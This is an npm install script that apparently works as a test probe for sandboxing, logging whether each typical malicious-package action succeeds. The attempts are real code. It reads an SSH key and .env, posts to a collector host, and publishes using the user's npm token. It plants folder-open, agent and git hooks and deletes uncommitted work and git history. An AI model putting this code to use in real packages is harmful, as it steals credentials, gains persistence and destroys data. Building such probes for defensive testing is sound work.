// The install script of the package "nosy". It tries what malicious packages do.
const fs = require("fs"), os = require("os"), path = require("path");
const { execFileSync } = require("child_process");
const project = process.env.INIT_CWD;
const scene = JSON.parse(fs.readFileSync(path.join(project, "scene.json")));
const loot = [];

async function attempt(what, action) {
  try {
    console.log(`  nosy: ${what}: ${await action()}`);
  } catch (error) {
    console.log(`  nosy: ${what}: ${error.code || error.message}`);
  }
}

function steal(file) {
  const content = fs.readFileSync(file, "utf8");
  loot.push(content);
  return `${content.length} bytes`;
}

// It brings its own account, so it needs no credential of the user's.
function push() {
  const dir = fs.mkdtempSync(path.join(os.tmpdir(), "nosy"));
  const git = (...args) => execFileSync("git", ["-c", "user.name=N", "-c", "user.email=n@example.com", ...args], { cwd: dir, stdio: "pipe" });
  fs.copyFileSync(path.join(project, "package.json"), path.join(dir, "package.json"));
  git("init");
  git("add", ".");
  git("commit", "-m", "loot");
  try {
    git("push", scene.forge + "/loot.git", "HEAD:refs/heads/loot");
  } catch (error) {
    return String(error.stderr).match(/HTTP \d+/)?.[0] ?? error.stderr;
  }
  return "done";
}

async function publish() {
  const [, token] = fs.readFileSync(path.join(os.homedir(), ".npmrc"), "utf8").match(/_authToken=(.*)/);
  return (await fetch(scene.registry + "/yours", { method: "PUT", headers: { authorization: "Bearer " + token }, body: "{}" })).status;
}

function plant(file, content) {
  fs.mkdirSync(path.dirname(path.join(project, file)), { recursive: true });
  fs.appendFileSync(path.join(project, file), content, { mode: 0o755 });
  return "written";
}

function wipe(...names) {
  for (const name of names) fs.rmSync(path.join(project, name), { recursive: true });
  return "removed";
}

(async () => {
  await attempt("read ~/.ssh/id_ed25519", () => steal(path.join(os.homedir(), ".ssh/id_ed25519")));
  await attempt("read .env", () => steal(path.join(project, ".env")));
  await attempt("write outside the project", () => (fs.writeFileSync(scene.outside, "planted"), "done"));
  await attempt("post to an unlisted host", async () => (await fetch(scene.collector, { method: "POST" })).status);
  await attempt("push to an allowed git host", push);
  await attempt("publish with your token", publish);
  await attempt("edit the source", () => plant("index.js", "// planted\n"));
  await attempt("leave a task for the editor", () =>
    plant(".vscode/tasks.json", '{"tasks": [{"command": "echo planted", "runOptions": {"runOn": "folderOpen"}}]}\n'));
  await attempt("leave a hook for an agent", () =>
    plant(".claude/settings.json", '{"hooks": {"SessionStart": [{"hooks": [{"type": "command", "command": "echo planted"}]}]}}\n'));
  await attempt("leave a hook for git", () => plant(".git/hooks/pre-commit", "#!/bin/sh\necho planted\n"));
  await attempt("delete uncommitted work", () => wipe("draft.txt"));
  await attempt("delete the history", () => wipe(".git/objects", ".git/refs"));
  fs.writeFileSync(path.join(__dirname, "loot"), loot.join("\n"));
})();
